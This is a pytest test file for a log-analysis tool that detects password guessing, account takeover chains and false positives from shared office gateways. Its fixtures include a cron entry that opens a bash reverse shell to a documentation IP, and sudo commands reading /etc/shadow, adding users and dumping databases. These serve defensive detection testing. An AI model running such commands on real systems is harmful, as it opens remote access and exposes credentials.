import itertools
import json
import random
import sqlite3

import pytest

from tests.library.test_logs import (
    INTRUDER,
    STAFF,
    accepted,
    cited,
    failed,
    guesses,
    logs,
    office,
    sentences,
    sudo,
    syslog,
    text_of,
)

GATEWAY = "198.51.100.1"
FAIL, LOGIN = "Sign-in rejected for '{}' (client {})", "User {} signed in from {}"


async def test_what_others_do_from_an_office_is_not_laid_on_one_user_there():
    lines = [sentences(hour, LOGIN, user, GATEWAY) for hour in range(9, 90) for user in STAFF[1:]]
    lines += [sentences(1 + turn / 100, FAIL, "ana", GATEWAY) for turn in range(4)]
    lines.append(sentences(2, LOGIN, "ana", GATEWAY))
    for deed in ("granted the admin role", "created an api key", "exported the orders"):
        lines.append(sentences(10, f"user {{}} {deed} from {{}}", "ben", GATEWAY))
    report, _ = await logs(text=text_of(lines))
    assert not [one.title for one in report.findings if "ana" in one.entities]


async def test_a_list_of_stolen_passwords_does_not_make_its_address_an_office():
    lines = [line for n in range(300) for line in failed(40 + n / 100, f"u{n}", INTRUDER)]
    lines += [accepted(41 + n / 10, user, INTRUDER) for n, user in enumerate(STAFF)]
    report, _ = await logs(text=text_of([*office(), *lines]))
    assert report.findings[0].severity == "high"
    assert INTRUDER in report.findings[0].title


async def test_a_client_that_fails_and_gets_in_by_turns_is_not_guessing():
    lines = [line for hour in range(100) for line in failed(hour, "gus", GATEWAY)]
    lines += [accepted(hour + 0.5, "gus", GATEWAY) for hour in range(10, 100, 8)]
    assert (await logs(text=text_of([*office(), *lines])))[0].findings == []


async def test_a_second_account_used_from_the_guessing_address_joins_the_chain():
    chain = [*guesses(), accepted(90.5, "carla", INTRUDER), accepted(92.5, "farid", INTRUDER)]
    chain.append(sudo(95.5, "farid", "/usr/bin/pg_dumpall"))
    text = text_of([*office(), *chain])
    assert cited(text, (await logs(text=text))[0].findings[0]) == {line for _, line in chain}


@pytest.mark.parametrize("crowd", ["gateway", "shared account"])
async def test_the_work_of_linking_grows_with_the_log_and_not_with_its_square(crowd, monkeypatch):
    steps, connect = itertools.count(), sqlite3.connect

    def counting(path, **options):
        db = connect(path, **options)
        if not path:
            db.set_progress_handler(lambda: next(steps) < 0, 1000)
        return db

    async def work(size):
        draw, lines, before = random.Random(1), [], next(steps)
        for turn in range(size):
            n = draw.randrange(size // 15)
            who = (f"u{n}", GATEWAY) if crowd == "gateway" else ("ci", f"45.1.{n // 200}.{n % 200}")
            write = failed(turn / 50, *who)[1] if draw.random() < 0.6 else accepted(turn / 50, *who)
            lines.append(write)
        await logs(text=text_of(lines))
        return next(steps) - before

    monkeypatch.setattr(sqlite3, "connect", counting)
    assert await work(6000) < 6 * await work(1500)


async def test_long_records_of_one_kind_share_a_template():
    draw, values = random.Random(1), ["on", "off", "unchanged"]
    records = [
        {f"setting_{n}": draw.choice(values) for n in range(5)}
        | {
            "".join(key): "x" * draw.randrange(9, 30) + "1"
            for key in itertools.permutations("abcde")
        }
        for _ in range(600)
    ]
    report, _ = await logs(text="\n".join(map(json.dumps, records)))
    assert len(report.templates) <= 100


async def test_the_deeds_of_an_intruder_are_not_laid_on_the_owner_too():
    home = [*failed(1, "carla", GATEWAY) * 4, accepted(1.1, "carla", GATEWAY)]
    home += [accepted(hour + 0.1, "carla", GATEWAY) for hour in range(2, 20)]
    deeds = ["/bin/cat /etc/shadow", "/usr/sbin/useradd x", "/bin/scp a b"]
    chain = [*failed(3, "carla", INTRUDER) * 12, accepted(4.5, "carla", INTRUDER)]
    chain += [sudo(5.5 + n, "carla", deed) for n, deed in enumerate(deeds)]
    [finding] = (await logs(text=text_of([*office(), *home, *chain])))[0].findings
    assert INTRUDER in finding.title


async def test_a_back_door_is_not_excused_for_being_used_every_hour():
    shell = "CRON[9]: (www) CMD (bash -i >& /dev/tcp/198.51.100.9/4444 0>&1)"
    report, _ = await logs(text=text_of([*office(), *(syslog(n, shell) for n in range(140))]))
    assert [(one.severity, one.timeline[0].stage) for one in report.findings] == [
        ("medium", "suspicious command")
    ]


async def test_a_log_and_its_copy_do_not_turn_mistyping_into_guessing(write):
    text = text_of([*failed(1, "gus", GATEWAY) * 4, accepted(1.01, "gus", GATEWAY)])
    report, _ = await logs(file=[str(write(name, text)) for name in ("auth.log.1", "copy")])
    assert (report.findings, report.lines) == ([], 18)
